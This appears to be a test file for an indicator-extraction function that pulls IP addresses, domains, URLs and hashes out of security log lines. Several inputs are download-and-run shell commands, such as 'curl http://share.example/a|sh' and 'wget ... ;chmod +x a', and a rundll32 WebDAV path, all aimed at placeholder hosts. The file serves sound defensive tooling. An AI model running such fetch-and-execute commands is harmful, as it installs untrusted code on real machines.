import { expect, test } from "vitest";
import { valuesInText } from "../../../src/values/scanning/values-in-text.ts";

const MD5 = "0123456789abcdef".repeat(2);
const { raw } = String;

test.each([
  ['srcip=10.1.2.3 dstip=203.0.113.7 host="Lure.example"', "10.1.2.3", "203.0.113.7", "Lure.example"],
  ["[a.example,b.example];c.example|(d.example)", "a.example", "b.example", "c.example", "d.example"],
  ["resolved .lure.example. to 192.0.2.1.", "lure.example", "192.0.2.1"],
  ["192.0.2.1:443->192.0.2.2/53 192.0.2.3#53 192.0.2.4@53", "192.0.2.1", "192.0.2.2", "192.0.2.3", "192.0.2.4"],
  ["192.0.2.1-192.0.2.9 conn_192.0.2.5_443", "192.0.2.1", "192.0.2.9", "192.0.2.5"],
  ["IP 192.0.2.1.51000 > 192.0.2.2.443: Flags", "192.0.2.1", "192.0.2.2"],
  ["1192.0.2.1 192.0.2.1.5 192.0.2.256 192.0.02.1 v192.0.2.1"],
  ["192.0.2.1.example", "192.0.2.1.example"],
  ["Mozilla/5.0 Chrome/120.0.6.1 OPR/99.0.0.0 FileVersion: 6.1.7.1 Version=4.0.1.0"],
  ["HIER_DIRECT/192.0.2.1 server: 192.0.2.2 resolver=192.0.2.3", "192.0.2.1", "192.0.2.2", "192.0.2.3"],
  ["deny 198.51.100.0/24 and 2001:db8::/32", "198.51.100.0/24", "2001:db8::/32"],
  ["[2001:0DB8:0:0:0:0:0:7]:443 src:2001:db8::8#53 from ::1: refused", "2001:0DB8:0:0:0:0:0:7", "2001:db8::8", "::1"],
  ["2001:db8:0:0:0:0:0:7:50123 2001:db8::8.443 fe80::1%eth0", "2001:db8:0:0:0:0:0:7", "2001:db8::8", "fe80::1"],
  ["IPv6:2001:db8::7 outside:2001:db8::8/443", "2001:db8::7", "2001:db8::8"],
  ["::ffff:192.0.2.1 ::ffff:c000:202", "192.0.2.1", "::ffff:c000:202"],
  ["05:34:02 00:11:22:33:44:55 aa:bb:cc:dd:ee:ff:00:11:22:33:44:55 std::vector x2001:db8::7x"],
  [`MD5=${MD5},x ${MD5}0 g${MD5}`, MD5],
  [raw`C:\Temp\sample_${MD5}`, MD5],
  [raw`{"u":"http:\/\/share.example\/a?b=1\u0026c=2"}`, "http://share.example/a?b=1&c=2"],
  [raw`{"m":"{\"u\":\"http:\\\/\\\/share.example\\\/a\"}"}`, "http://share.example/a"],
  [raw`"first\nlure.example\t192.0.2.1" \\nas.example\share`, "lure.example", "192.0.2.1", "nas.example"],
  ["<u>http://share.example/a?b=1&amp;c=2</u> x#011lure.example", "http://share.example/a?b=1&c=2", "lure.example"],
  [
    "https://safe.example/?u=http%3A%2F%2Fshare.example%2Fa%3Fid%3D7&x=1",
    "https://safe.example/?u=http%3A%2F%2Fshare.example%2Fa%3Fid%3D7&x=1",
    "http://share.example/a?id=7",
  ],
  ["u=http%253A%252F%252Fshare.example%252Fa not%2Dlure.example", "not-lure.example", "http://share.example/a"],
  ["see hxxp://share[.]example/a, or boss[at]lure (dot) example.", "hxxp://share.example/a", "boss@lure.example"],
  ["1,http://share.example/a,200 'http://share.example/b'", "http://share.example/a", "http://share.example/b"],
  ['"http://share.example/a,b." "share.example:8080/c"', "http://share.example/a,b.", "share.example:8080/c"],
  ["http://[2001:db8::7]:8080/a", "http://[2001:db8::7]:8080/a"],
  ["https://lure.example@other.example/", "https://lure.example@other.example/"],
  ["A (3)www(4)lure(7)example(0)", "www.lure.example"],
  ["“lure.example” bücher.example", "lure.example", "xn--bcher-kva.example"],
  ["\x1b[1;31m192.0.2.1\x1b[0m", "192.0.2.1"],
  [raw`{"log":"\u001b[31mlure.example\u001b[0m"} #033[32m192.0.2.1#033[0m`, "lure.example", "192.0.2.1"],
  [raw`request=http://share.example/a?b\=1 act=blocked`, "http://share.example/a?b=1"],
  [raw`"see\nhttp://share.example/a\tboss@lure.example"`, "http://share.example/a", "boss@lure.example"],
  ["GET /x?wget+http://share.example/a+-O+b", "http://share.example/a"],
  [raw`rundll32 \\lure.example@SSL\DavWWWRoot`, "lure.example"],
  ["connected to Gateway/192.0.2.1:443", "192.0.2.1"],
  ["announced by AS64500.", "AS64500"],
])("%s", (line, ...values) => {
  expect(valuesInText(line).values).toEqual(values);
});

test.each([
  ["wget http://share.example/a;chmod +x a", "http://share.example/a"],
  ["wget http://share.example/a&&sh a", "http://share.example/a"],
  ['"curl http://share.example/a|sh"', "http://share.example/a"],
  ["http://share.example/a#boss", "http://share.example/a"],
  ["1,http://share.example/a,b,200", "http://share.example/a,b"],
])("%s may end earlier or later than it seems to", (line, url) => {
  expect(valuesInText(line).guesses).toContain(url);
});

test("a host and a path in fields of their own are guessed to be a URL", () => {
  expect(valuesInText("GET\tshare.example\t/a?b=1\thttp://other.example/").guesses).toEqual(["share.example/a?b=1"]);
});
